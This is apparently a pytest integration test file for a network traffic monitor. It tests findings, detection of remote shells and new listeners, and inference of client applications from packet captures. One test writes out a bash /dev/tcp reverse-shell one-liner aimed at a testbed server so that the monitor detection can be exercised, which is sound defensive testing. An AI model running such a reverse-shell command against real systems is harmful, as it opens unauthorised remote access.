"""Findings and inferred applications from live traffic."""

import shutil
import subprocess
import sys
import tempfile
import time
from collections import Counter, defaultdict
from pathlib import Path

import pytest

from netappmine.store.atomic_files import write_private_file
from netappmine.store.paths import get_settings_path
from tests.support.commands import read_json_rows
from tests.support.testbed import CLIENT_IP, CURL, SERVER_IP, TRAFFIC_SCRIPT
from tests.support.waiting import wait_until

LEARNING_SECONDS = 1


def start_monitor_past_learning(testbed, *options):
    """Start the monitor, begin the learning period with one connection, and return once it has passed."""
    write_private_file(get_settings_path(), f'learning = "{LEARNING_SECONDS}s"')
    testbed.start_monitor(*options)
    # It is a loopback connection, because any other would be a finding if pytest itself runs from under /tmp.
    testbed.client.run(*CURL, "127.0.0.1:7000", check=False)
    time.sleep(LEARNING_SECONDS + 0.5)


def test_live_finding_equals_finding_from_its_recording(testbed):
    recording = testbed.directory / "live.pcapng"
    start_monitor_past_learning(testbed, "--record", recording)
    # The finding depends on the program's location, so that must not vary with pytest's temporary directory.
    script = Path(testbed.enter_context(tempfile.TemporaryDirectory(dir="/tmp")), "unfamiliar.py")
    testbed.client.run_script("tcp", SERVER_IP, 7001, script=shutil.copy(TRAFFIC_SCRIPT, script))
    announced_id = wait_until(lambda: testbed.get_status().findings, 70)[0].id
    testbed.stop_monitor()
    (finding,) = read_json_rows("findings", testbed.database)
    assert (finding["id"], finding["app"], finding["kind"]) == (announced_id, "unfamiliar.py", "program")
    assert "unfamiliar.py" in testbed.monitor_log
    assert read_json_rows("findings", recording, "--learn", f"{LEARNING_SECONDS}s") == [finding]


def test_remote_shell_and_new_listener_are_reported_while_monitoring(testbed):
    start_monitor_past_learning(testbed)
    testbed.client.start_script("serve", 2323, script=testbed.copy_traffic_script("server.py"))
    testbed.client.run("bash", "-c", f"exec 0<>/dev/tcp/{SERVER_IP}/7001 1>&0 2>/dev/null; exec sh -c 'id; true'")
    wait_until(lambda: len(testbed.get_status().findings) >= 2)
    testbed.stop_monitor()
    findings = read_json_rows("findings", testbed.database)
    assert [row["severity"] for row in findings if row["kind"] == "shell"] == ["high"]
    listeners = {(row["app"], name) for row in findings if row["kind"] == "listener" for name in row["destinations"]}
    assert listeners == {("server.py", "TCP 2323"), ("server.py", "UDP 2323")}


@pytest.mark.needs("chromium", "editcap", "wget", "git", "openssl")
def test_inference_separates_real_clients_without_process_data(testbed):
    recording = testbed.directory / "live.pcapng"
    testbed.start_https_server()
    testbed.start_monitor("--record", recording)
    url = f"https://{SERVER_IP}:8443/"
    python_source = f"import ssl, urllib.request as r; r.urlopen('{url}', context=ssl._create_unverified_context())"
    for _ in range(5):
        for command in (
            [*CURL, "-k", url],
            [*CURL, f"http://{SERVER_IP}/"],
            ["wget", "-qO-", "-t1", "-T2", "--no-proxy", "--no-check-certificate", url],
            ["wget", "-qO-", "-t1", "-T2", "--no-proxy", f"http://{SERVER_IP}/"],
            ["git", "-c", "http.sslVerify=false", "-c", "http.proxy=", "ls-remote", url],
            ["openssl", "s_client", "-connect", f"{SERVER_IP}:8443"],
            ["env", "-i", sys.executable, "-IS", "-c", python_source],
        ):
            testbed.client.run(*command, check=False, input="")
    testbed.client.run(*testbed.build_browser_command("profile"), url)
    actual_apps = {
        (connection.local_port, connection.start): connection.app
        for connection in testbed.stop_monitor()
        if connection.proto == "tcp"
    }

    plain_capture = testbed.directory / "plain.pcap"  # this format has no process annotations
    subprocess.run(["editcap", "-F", "pcap", recording, plain_capture], check=True, capture_output=True)
    counts_by_inferred_app = defaultdict(Counter)
    for row in read_json_rows("connections", plain_capture, "--local", CLIENT_IP):
        actual_app = actual_apps.get((row["local_port"], round(row["start"] * 1e6)))
        if actual_app and row["app"].endswith("(inferred)"):
            counts_by_inferred_app[row["app"]][actual_app] += 1
    correct_count = sum(max(counts.values()) for counts in counts_by_inferred_app.values())
    assert len(set(actual_apps.values())) >= 6
    assert correct_count >= 0.95 * len(actual_apps), dict(counts_by_inferred_app)
